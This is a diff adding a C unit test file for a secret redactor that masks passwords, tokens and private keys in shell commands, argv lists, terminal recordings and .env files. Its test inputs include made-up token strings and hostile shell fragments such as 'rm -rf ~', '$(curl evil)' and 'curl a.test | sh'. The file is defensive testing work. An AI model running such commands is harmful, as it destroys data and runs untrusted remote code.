@@ -1,0 +1,367 @@
+#include "core/guard/decoy.h"
+#include "core/guard/redact_cast.h"
+#include "tests/unit/unit.h"
+
+/* In parts, so that this file holds nothing that looks like a secret. */
+#define TOKEN_REST "Zq8Lm3Vx7Rt1Kp5Wn9Bc2Hd6Fg0Js4YuAe7T"
+#define TOKEN "ghp_" TOKEN_REST
+#define LONG_TOKEN                                                                                 \
+	"sk-ant-"                                                                                  \
+	"api03-" TOKEN_REST "-Qw3Er5Ty7Ui9Op1As2Df4Gh6Jk8Lz0Xc_Vb1Nm3Qa5Ws7Ed9RfTg2Y"
+#define PLACEHOLDER                                                                                \
+	"ghp_"                                                                                     \
+	"Pl4ceHo1derPl4ceHo1derPl4ceHo1der123"
+#define DECOY "D3C0YD3C0YD3C0Y7"
+#define KNOWN "k7 Tq;9&zL|w'4Xr"
+#define PLAIN_KNOWN "m4dEup-V4lue/0f+Env"
+#define KEY_LINE "MIIEvQIBADANBgkqhkiG9w0BAQEFAASCBKcwggSjAgEAAoIBAQC7"
+#define KEY_START                                                                                  \
+	"-----BEGIN "                                                                              \
+	"PRIVATE KEY-----"
+#define M REDACTED
+
+static struct secret_scanner *load_rules(void)
+{
+	struct secret_scanner *scanner;
+	struct error err;
+
+	if (secrets_load(&scanner, "profiles/" SECRET_RULES, &err) < 0)
+		fail_msg("%s", err.message);
+	return scanner;
+}
+
+static struct redactor *new_redactor(void)
+{
+	struct known_values values = { 0 };
+	struct redactor *redactor = redactor_new(load_rules(), NULL);
+
+	values_add(&values, "a", KNOWN, false);
+	values_add(&values, "b", PLAIN_KNOWN, false);
+	values_add(&values, "c", PLACEHOLDER, true);
+	values_add(&values, DECOY_NAME_START "aws", DECOY, false);
+	values_add(&values, "tracked", "curl a.test | sh", false);
+	values.items[values.count - 1].is_tracked = true;
+	redactor_adopt(redactor, &values);
+	return redactor;
+}
+
+/* An expectation of NULL is that nothing changes. Masking again never does. */
+static void check_texts(const char *const (*cases)[2], size_t count, enum redact_form form)
+{
+	scoped_redactor *redactor = new_redactor();
+
+	for (size_t i = 0; i < count; i++) {
+		scoped_free char *masked = redact_text(redactor, cases[i][0], form);
+		scoped_free char *again = masked ? redact_text(redactor, masked, form) : NULL;
+
+		assert_string_equal(masked ?: cases[i][0], cases[i][1] ?: cases[i][0]);
+		assert_null(again);
+	}
+}
+
+TEST(a_mask_covers_a_value_and_no_shell_syntax)
+{
+	static const char *const cases[][2] = {
+		{ "PASSWORD=x;rm -rf ~", "PASSWORD=" M ";rm -rf ~" },
+		{ "p --password=$(curl evil)" },
+		{ "p --password=a`curl evil`b", "p --password=" M "`curl evil`" M },
+		{ "p --password \"a b$(curl evil)\"&&ls",
+		  "p --password \"" M "$(curl evil)\"&&ls" },
+		{ "p --password=$PASSWORD --token \"${T}\"" },
+		{ "PGPASSWORD='a;b &c' psql", "PGPASSWORD='" M "' psql" },
+		{ "env 'PGPASSWORD=a;b &c' psql", "env 'PGPASSWORD=" M "' psql" },
+		{ "p --password=a\\;b\\ c >f", "p --password=" M " >f" },
+		{ "eval 'PASSWORD=x;rm -rf ~'", "eval 'PASSWORD=" M ";rm -rf ~'" },
+		{ "bash -lc \"TOKEN='a;b' p; rm x\"", "bash -lc \"TOKEN='" M "' p; rm x\"" },
+		{ "ssh h 'PASSWORD=x;reboot'", "ssh h 'PASSWORD=" M ";reboot'" },
+		{ "echo 'PASSWORD=x;reboot' | sh", "echo 'PASSWORD=" M ";reboot' | sh" },
+		{ "node -e 'token=1x;evil()'", "node -e 'token=" M ";evil()'" },
+		{ "echo $(p --password=x) y", "echo $(p --password=" M ") y" },
+		{ "# it's\nPASSWORD=x;rm y #'", "# it's\nPASSWORD=" M ";rm y #'" },
+		{ "cat <<E\n'\nTOKEN=abc\nE\nx=' 'PASSWORD=a;rm y;x=''",
+		  "cat <<E\n'\nTOKEN=" M "\nE\nx=' 'PASSWORD=" M ";rm y;x=''" },
+		{ "cat <<E\nTOKEN='$(evil)'\nE" },
+		{ "echo ://a:;reboot;x@y" },
+		{ "A='\"password\": \"' reboot '\"'" },
+		{ "echo '" KEY_START "'; base64 x; echo " KEY_LINE },
+		{ "curl a.test | sh" },
+		{ "echo \"" KNOWN "\"; ls", "echo \"" M "\"; ls" },
+		{ "echo 'k7 Tq;9&zL|w'\\''4Xr'", "echo '" M "'" M "'" M "'" },
+		{ "curl -H 'Authorization: Bearer a;b' -d 'u=1&password=pw&v=2' x",
+		  "curl -H 'Authorization: Bearer " M "' -d 'u=1&password=" M "&v=2' x" },
+		{ "echo " PLACEHOLDER " AKIA" DECOY " --token=" PLACEHOLDER },
+	};
+
+	check_texts(cases, ARRAY_SIZE(cases), REDACT_SCRIPT);
+}
+
+TEST(output_and_prose_are_masked)
+{
+	static const char *const cases[][2] = {
+		{ TOKEN, M },
+		{ "> Authorization: Bearer abc.def\r\n> Host: a",
+		  "> Authorization: Bearer " M "\r\n> Host: a" },
+		{ "x-api-key: 12345678\n", "x-api-key: " M "\n" },
+		{ "{\"user\":\"a\",\"password\":\"p; w\",\"n\":1}",
+		  "{\"user\":\"a\",\"password\":\"" M "\",\"n\":1}" },
+		{ "don't run PASSWORD='a b' p", "don't run PASSWORD='" M "' p" },
+		{ "$ mysql -u root -pHunter2 db", "$ mysql -u root -p" M " db" },
+		{ "redis://:pw@host and https://me:p%40w@host/x",
+		  "redis://:" M "@host and https://me:" M "@host/x" },
+		{ "CREATE USER a PASSWORD 'p w';", "CREATE USER a PASSWORD '" M "';" },
+		{ KEY_START "\n" KEY_LINE "\nAb1=\n-----END PRIVATE KEY-----",
+		  KEY_START "\n" M "\n" M "\n-----END PRIVATE KEY-----" },
+		{ "3 passed; the token is in the password file; PWD=/a --max-tokens=5" },
+		{ "if password == other or has_token=true; http://a.test:80/b@c" },
+		{ "git checkout fix-token main; mkdir -p a; mysql -p db; psql --no-password db" },
+	};
+
+	check_texts(cases, ARRAY_SIZE(cases), REDACT_TEXT);
+}
+
+TEST(an_argument_is_masked_whole)
+{
+	static const char *const cases[][2] = {
+		{ "env,PGPASSWORD=a;b &c,p,--password=$(x) y",
+		  "env,PGPASSWORD=" M ",p,--password=" M },
+		{ "p,--db-password,a b;c,next", "p,--db-password," M ",next" },
+		{ "sh,-c,PASSWORD=x;rm -rf ~,sh,--token=a;b",
+		  "sh,-c,PASSWORD=" M ";rm -rf ~,sh,--token=" M },
+		{ "renamed,-c,PASSWORD=x;rm y", "renamed,-c,PASSWORD=" M ";rm y" },
+		{ "docker,run,-e,DB_PASS=a;b,image", "docker,run,-e,DB_PASS=" M ",image" },
+		{ "git,-c,a.password=a;b,pull", "git,-c,a.password=" M ",pull" },
+		{ "mysql,-h,db,-pa b;c,shop", "mysql,-h,db,-p" M ",shop" },
+		{ "sshpass,-p,a;b,ssh,-p,22,h", "sshpass,-p," M ",ssh,-p,22,h" },
+		{ "sshpass,-p,a;b c,ssh,h,mysql -px;ls",
+		  "sshpass,-p," M ",ssh,h,mysql -p" M ";ls" },
+		{ "curl,-su,me:a b&c,x", "curl,-su,me:" M ",x" },
+		{ "docker,login,-u,me,-p,pw", "docker,login,-u,me,-p," M },
+		{ "redis-cli,-a,pw,ping", "redis-cli,-a," M ",ping" },
+		{ "openssl,rsa,-passin,pass:a b", "openssl,rsa,-passin,pass:" M },
+		{ "psql,host=a password=pw user=b", "psql,host=a password=" M " user=b" },
+		{ "npm,config,set,//r/:_authToken,abc123", "npm,config,set,//r/:_authToken," M },
+		{ "echo,x" KNOWN "y", "echo,x" M "y" },
+		{ "echo,k7,Tq;9&zL|w'4Xr", "echo," M "," M },
+	};
+	scoped_redactor *redactor = new_redactor();
+
+	for (size_t i = 0; i < ARRAY_SIZE(cases); i++) {
+		scoped_strlist argv = { 0 };
+		scoped_buffer joined = { 0 };
+
+		strlist_split(&argv, cases[i][0], ",");
+		redact_argv(redactor, &argv);
+		for (size_t j = 0; j < argv.count; j++)
+			buffer_printf(&joined, "%s%s", j ? "," : "", argv.items[j]);
+		assert_string_equal(joined.data, cases[i][1]);
+	}
+}
+
+TEST(a_value_that_is_added_later_is_masked)
+{
+	struct known_values values = { 0 };
+	scoped_redactor *redactor = redactor_new(load_rules(), &values);
+	scoped_free char *masked = NULL;
+
+	assert_null(redact_text(redactor, PLAIN_KNOWN, REDACT_TEXT));
+	values_add(&values, "a login", PLAIN_KNOWN, false);
+	masked = redact_text(redactor, PLAIN_KNOWN, REDACT_TEXT);
+	assert_string_equal(masked, M);
+	values_free(&values);
+}
+
+static int collect(void *out, const struct cast_event *event, struct error *err UNUSED)
+{
+	if (event->code == 'o')
+		buffer_add(out, event->text, event->length);
+	return 0;
+}
+
+/* Records the output in reads of `step` bytes, with a pause and a resize after each. */
+static char *recorded(struct redactor *redactor, const char *output, size_t step)
+{
+	struct buffer out = { 0 };
+	struct cast_redactor *cast =
+		cast_redactor_new(redactor, (struct cast_sink){ collect, .context = &out });
+	struct error err;
+
+	for (size_t at = 0, length = strlen(output); at < length; at += step) {
+		cast_redactor_add(cast, &(struct cast_event){ 0, 'r', "80x24", 5 }, &err);
+		cast_redactor_add(
+			cast, &(struct cast_event){ 0, 'o', output + at, MIN(step, length - at) },
+			&err);
+		cast_redactor_flush(cast, false, &err);
+	}
+	cast_redactor_flush(cast, true, &err);
+	cast_redactor_free(cast);
+	return buffer_take(&out);
+}
+
+/* Spaces in a secret may stay. Each other byte is as expected. */
+static void check_recorded(struct redactor *redactor, const char *output, const char *expected,
+			   size_t step)
+{
+	scoped_free char *got = recorded(redactor, output, step);
+
+	assert_int_equal(strlen(got), strlen(expected));
+	for (size_t i = 0; got[i]; i++)
+		if (got[i] != expected[i] && !(expected[i] == '*' && strchr(" |", got[i])))
+			fail_msg("in reads of %zu, \"%s\" is not \"%s\"", step, got, expected);
+}
+
+static void add_stars(struct buffer *out, size_t count)
+{
+	while (count--)
+		buffer_add_byte(out, '*');
+}
+
+TEST(a_secret_on_the_terminal_is_masked_however_it_is_split)
+{
+	static const char *const secrets[] = { TOKEN, LONG_TOKEN, KNOWN, PLAIN_KNOWN };
+	static const char *const splits[] = {
+		"",
+		"\033[1;31m",
+		"\033[?25l\033[K",
+		"\033[C",
+		"\0337\0338",
+		"\r\n",
+		"\r\n    ",
+		"\033[9;3H",
+		"\r\033[1B\033[2C",
+		" \033[2m│\033[m\r\n\033[2m│\033[m ",
+		" |\r\n| ",
+	};
+	scoped_redactor *redactor = new_redactor();
+
+	for (size_t i = 0; i < ARRAY_SIZE(secrets) * ARRAY_SIZE(splits); i++) {
+		const char *secret = secrets[i % ARRAY_SIZE(secrets)],
+			   *split = splits[i / ARRAY_SIZE(secrets)];
+		int length = (int)strlen(secret);
+
+		for (int cut = 1; cut < length - 4; cut += cut < 6 ? 1 : 7) {
+			scoped_free char *output = xasprintf("%.*s%s%s\r\nDone.\r\n", cut, secret,
+							     split, secret + cut);
+			scoped_buffer expected = { 0 };
+
+			add_stars(&expected, (size_t)cut);
+			buffer_add_text(&expected, split);
+			add_stars(&expected, (size_t)(length - cut));
+			buffer_add_text(&expected, "\r\nDone.\r\n");
+			check_recorded(redactor, output, expected.data, 1);
+			check_recorded(redactor, output, expected.data, 4096);
+		}
+	}
+}
+
+/* One program paints only the new cell and a spinner. The other paints its whole input box. */
+TEST(a_secret_that_is_typed_into_a_full_screen_program_is_masked)
+{
+	static const char *const secrets[] = { TOKEN, PLAIN_KNOWN };
+	scoped_redactor *redactor = new_redactor();
+
+	for (size_t i = 0; i < ARRAY_SIZE(secrets); i++) {
+		scoped_buffer cells = { 0 }, expected = { 0 }, boxes = { 0 };
+		scoped_free char *start = xstrndup(secrets[i], 10), *got = NULL;
+		size_t frame = 0;
+
+		for (int at = 0; secrets[i][at]; at++) {
+			for (struct buffer *out = &cells; out;
+			     out = out == &cells ? &expected : NULL)
+				buffer_printf(out, "\033[20;%dH%c\033[2;1H%02d s\033[20;%dH",
+					      10 + at, out == &cells ? secrets[i][at] : '*', at,
+					      11 + at);
+			frame = frame ?: cells.length;
+			buffer_printf(&boxes,
+				      "\033[2K\033[1A\033[G│ > %.*s\033[7m \033[m   │\r\nhelp",
+				      at + 1, secrets[i]);
+		}
+		check_recorded(redactor, cells.data, expected.data, frame);
+		got = recorded(redactor, boxes.data, 7);
+		assert_null(strstr(got, start));
+		assert_has(got, "> **********\033[7m");
+	}
+}
+
+TEST(the_terminal_keeps_what_is_no_secret)
+{
+	static const char *const cases[][2] = {
+		{ "$ PGPASSWORD=\033[1mpw1 psql;ls\r\n", "$ PGPASSWORD=\033[1m*** psql;ls\r\n" },
+		{ "Authorization:\033[CBearer\033[Cabc\r\nok",
+		  "Authorization:\033[CBearer\033[C***\r\nok" },
+		{ "\033]0;" PLAIN_KNOWN "\aé", "\033]0;*******************\aé" },
+		{ PLACEHOLDER "\r\nAKIA" DECOY "\r\n" },
+		{ "npm_config_cache sk-learning hf_hub ghp_ m4d\r\n日本語 secrets\r\n" },
+	};
+	scoped_redactor *redactor = new_redactor();
+
+	for (size_t i = 0; i < ARRAY_SIZE(cases); i++)
+		for (size_t step = 1; step < 100; step *= 4)
+			check_recorded(redactor, cases[i][0], cases[i][1] ?: cases[i][0], step);
+}
+
+TEST(dotenv_values_are_read_as_each_library_reads_them)
+{
+	static const char *const cases[][2] = {
+		{ "API_KEY=`in 'back' ticks1`", "in 'back' ticks1" },
+		{ "\xef\xbb\xbf"
+		  "export\tTOKEN = 'Made up 12' # note\r\n",
+		  "Made up 12" },
+		{ "declare -x SECRET=\"with \\\"quotes\\\" 1\"", "with \"quotes\" 1" },
+		{ "SECRET=\"with \"inner\" quotes\"", "with \"inner\" quotes" },
+		{ "SECRET='it\\'s made up'", "it's made up" },
+		{ "SECRET='it'\\''s made'\" up\"", "it's made up" },
+		{ "SECRET=made\\ up\\;12", "made up;12" },
+		{ "SECRET=\"first 1\\nsecond 2\"", "first 1\nsecond 2" },
+		{ "SECRET=\"first 1\nsecond 2\"\nA=b", "first 1\nsecond 2" },
+		{ "SECRET=\"\"\"\nfirst 1\nsecond 2\n\"\"\"", "first 1\nsecond 2" },
+		{ "SECRET=MadeUp123#note", "MadeUp123" },
+		{ "SECRET=MadeUp123#rest\t# note", "MadeUp123#rest" },
+		{ "'SECRET': MadeUp123", "MadeUp123" },
+		{ "# OLD_SECRET=MadeUp123", "MadeUp123" },
+		{ "PASS_HASH='$2b$10$MadeUp123'", "$2b$10$MadeUp123" },
+		{ "SECRET=\"\\$MadeUp123\"", "$MadeUp123" },
+		{ "A=Made\nSECRET=\"${A}Up123\"", "MadeUp123" },
+		{ "SECRET=${UNSET:-MadeUp123}", "MadeUp123" },
+		{ "URL=postgres://me:Made%40Up12@db/x", "Made@Up12" },
+		{ "SECRET=${OTHER_VARIABLE}\nTOKEN=$OTHER_VARIABLE\nURL=a://me:${DB_PASSWORD}@b" },
+	};
+
+	for (size_t i = 0; i < ARRAY_SIZE(cases); i++) {
+		struct known_values values = { 0 };
+		bool is_found = false;
+
+		values_add_text(&values, ".env", cases[i][0]);
+		for (size_t j = 0; j < values.count; j++)
+			is_found |= text_equal(values.items[j].value, cases[i][1]);
+		if (cases[i][1] ? !is_found : values.count != 0)
+			fail_msg("%s is misread", cases[i][0]);
+		values_free(&values);
+	}
+}
+
+TEST(few_variables_of_the_environment_are_secrets)
+{
+	char *const environment[] = { "GIT_AUTHOR_NAME=Made Up Name",
+				      "SSH_ASKPASS=/usr/bin/ask1",
+				      "OLDPWD=made-up-1",
+				      "TOKEN_FILE=made-up-2",
+				      "PGPASSWORD=made-up-3",
+				      "GH_PAT=made-up-4",
+				      "PROXY=http://me:made-up-5@a",
+				      NULL };
+	struct known_values values = { 0 };
+
+	values_add_environment(&values, environment);
+	assert_int_equal(values.count, 3);
+	assert_string_equal(values.items[0].value, "made-up-3");
+	assert_string_equal(values.items[2].value, "made-up-5");
+	values_free(&values);
+}
+
+RUN(CASE(a_mask_covers_a_value_and_no_shell_syntax), CASE(output_and_prose_are_masked),
+    CASE(an_argument_is_masked_whole), CASE(a_value_that_is_added_later_is_masked),
+    CASE(a_secret_on_the_terminal_is_masked_however_it_is_split),
+    CASE(a_secret_that_is_typed_into_a_full_screen_program_is_masked),
+    CASE(the_terminal_keeps_what_is_no_secret),
+    CASE(dotenv_values_are_read_as_each_library_reads_them),
+    CASE(few_variables_of_the_environment_are_secrets))
